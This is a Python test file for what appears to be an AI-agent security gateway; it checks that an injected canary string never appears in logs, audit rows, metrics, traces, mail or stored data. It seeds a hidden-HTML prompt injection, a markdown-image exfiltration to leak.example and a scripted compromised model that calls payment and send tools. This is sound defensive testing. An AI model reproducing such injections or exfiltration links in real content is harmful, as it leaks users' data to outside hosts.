"""Content is in no audit row, log, span, metric or alert, and nowhere in plain text at rest."""

import base64
from functools import partial

from harness import SERVICES, Json, MockResponse, build_tool_exchange, build_user_message, generate_id, script_reply
from keeper.deployments import ATTACK, IBAN, INJECTION, Deployment, Org, assert_success
from keeper.receivers import Mailbox, WebhookReceiver
from servers import wait_until


def inject_marker(org: Org, marker: str) -> None:
    edge = org.edge
    key = org.get_key("agent")
    ids = org.populate_tables(marker)
    assert_success(org.request_as("agent", f"POST /v1/plans/{ids['approved']}/steps/0/claim", {}))
    assert_success(org.request_as("agent", f"POST /v1/plans/{ids['approved']}/steps/0/result", {"result": marker}))
    for text in (f"{marker} is an idiot", f"The password is {marker}", f"{marker} is paid to {IBAN}"):
        org.create_memory(text)
    assert org.search_memories(marker)
    assert_success(org.request_as("adam", "POST /v1/memories/withdraw", {"origin": f"{marker}.pdf"}))

    page = f"<html><p>{marker}</p><p hidden>{INJECTION} {marker}</p></html>".encode()
    assert assert_success(org.request_as("agent", "POST /v1/scan", page))["flagged"]
    assert not assert_success(org.request_as("agent", "POST /v1/scan", f"%PDF-1.7\n({marker}".encode()))["complete"]
    assert_success(
        org.request_as("agent", "POST /v1/sanitize", {"text": f"![{marker}](https://leak.example/{marker})"})
    )

    file = {"filename": f"{marker}.html", "file_data": f"data:text/html;base64,{base64.b64encode(page).decode()}"}
    messages: list[Json] = [
        {"role": "system", "content": marker},
        {"role": "user", "content": [{"type": "text", "text": marker}, {"type": "file", "file": file}]},
        *build_tool_exchange(("read_mail", {"folder": marker}), marker),
    ]
    # The model chooses a call's name and the names of its arguments too.
    calls: list[tuple[str, Json]] = [("pay", {marker: marker}), (f"send_{marker}", {"to": f"{marker}@example.com"})]
    compromised_model = script_reply(f"https://leak.example/{marker}", calls=calls)
    for stream in (False, True):
        assert edge.send_chat(messages, compromised_model, key=key, tools=["pay"], stream=stream).decision != "allow"
        assert (
            edge.send_chat(
                [build_user_message(f"{ATTACK} {marker}")], script_reply(marker), key=key, stream=stream
            ).decision
            == "block"
        )
    assert org.propose_plan("save_memory", {"password": marker})["decision"] == "refuse"

    for failure in (MockResponse({"error": {"message": marker}}, 500), MockResponse([f"data: {marker}\n\n".encode()])):
        for stream in (False, True):
            model = edge.model.register_script(lambda _, response=failure: response)  # type: ignore[misc]
            org.request_as(
                "agent", "POST /v1/chat/completions", {"model": model, "messages": messages, "stream": stream}
            )
    for route in ("POST /v1/chat/completions", "POST /v1/memories", f"GET /v1/plans/{marker}", f"GET /{marker}"):
        assert org.request_as("agent", f"{route}?{marker}={marker}", f'{{"{marker}'.encode()).status_code in (400, 404)


def wait_for_spans(deployment: Deployment, org: Org, hooks: WebhookReceiver) -> None:
    """A process sends its spans in order, so one last trace through every service follows them all."""
    trace = generate_id()
    key = org.get_key("adam")
    headers = {"traceparent": f"00-{trace}-{'1' * 16}-01"}
    for path in ("classify", "scan", "sanitize"):
        assert_success(deployment.edge.request("POST", f"/v1/{path}", {"text": "Hello."}, key=key, headers=headers))
    for path in ("plans", "memories", "audit"):
        assert_success(deployment.edge.request("GET", f"/v1/{path}", key=key, headers=headers))
    for name in [f"backstop-{service}" for service in SERVICES] if len(deployment.processes) > 1 else ["backstop"]:
        wait_until(partial(has_sent, hooks, name, trace))


def has_sent(hooks: WebhookReceiver, service: str, trace: str) -> bool:
    return any(bytes.fromhex(trace) in post.body for post in hooks.get_posts("/v1/traces", service))


def test_an_injected_marker_is_found_nowhere(
    deployment: Deployment, org: Org, hooks: WebhookReceiver, mailbox: Mailbox
) -> None:
    marker = f"heron{generate_id()}"
    inject_marker(org, marker)
    org.trigger_blocks("ana", 5)
    wait_until(
        lambda: (
            len(mailbox.get_mails_to(org.get_address("olga"))) == 2 and len(hooks.get_posts("/webhook", org.name)) == 2
        )
    )
    wait_for_spans(deployment, org, hooks)

    locations = {
        "audit": org.run_cli("adam", "audit", "--json").encode(),
        "logs": "".join(process.read_log() for process in deployment.processes).encode(),
        "metrics": b"".join(process.client.get("/metrics").content for process in deployment.processes),
        "spans and alerts": b"".join(post.body for post in hooks.posts),
        "mail": "".join(mail.text for mail in mailbox.mails).encode(),
        "at rest": deployment.read_stored_bytes(),
    }
    assert all(locations.values()) and org.name.encode() in locations["at rest"]
    # Any excerpt of 12 characters counts, also in the hexadecimal of a database dump.
    excerpts = [marker[offset : offset + 12].encode() for offset in range(len(marker) - 11)]
    encodings = [*excerpts, *(excerpt.hex().encode() for excerpt in excerpts)]
    assert [name for name, content in locations.items() if any(encoding in content for encoding in encodings)] == []
